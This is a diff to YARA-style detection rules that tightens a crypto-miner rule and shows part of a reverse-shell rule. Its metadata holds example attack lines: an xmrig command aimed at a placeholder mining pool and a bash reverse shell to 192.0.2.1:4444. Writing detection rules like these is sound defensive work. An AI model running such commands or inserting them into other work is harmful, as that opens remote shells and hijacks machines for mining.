@@ -23,15 +23,18 @@ rule miner_strings
         severity = "medium"
         tactic = "impact"
         attack = "T1496.001"
+        words = "used"
         example = "xmrig -o stratum+tcp://pool.example:3333 --donate-level 1"
         near_miss = "pkill xmrig"
     strings:
-        $pool = /stratum[0-9]?\+(tcp|ssl):\/\//
-        $algorithm = /cryptonight|randomx|rx\/0/
-        $option = "donate-level"
-        $name = "xmrig" nocase
+        $word_pool = /stratum[0-9]?\+(tcp|ssl):\/\//
+        $word_algorithm = /cryptonight|randomx|rx\/0/
+        $word_option = "donate-level"
+        $word_name = "xmrig" nocase
+        $used = /stratum[0-9]?\+(tcp|ssl):\/\/[a-zA-Z0-9$%{]|--donate-level[= ][0-9]/
     condition:
-        3 of them
+        // A script may only list the words. A program, or memory, which has no name, has them to use them.
+        3 of ($word*) and ($used or filetype == "ELF" or filetype == "EXE" or filename == "")
 }
 
 rule reverse_shell_source
@@ -41,6 +44,7 @@ rule reverse_shell_source
         severity = "medium"
         tactic = "command-and-control"
         attack = "T1059.004"
+        words = "used"
         example = "bash -i >& /dev/tcp/192.0.2.1/4444 0>&1"
         near_miss = "echo > /dev/tcp/192.0.2.1/80"
     strings:
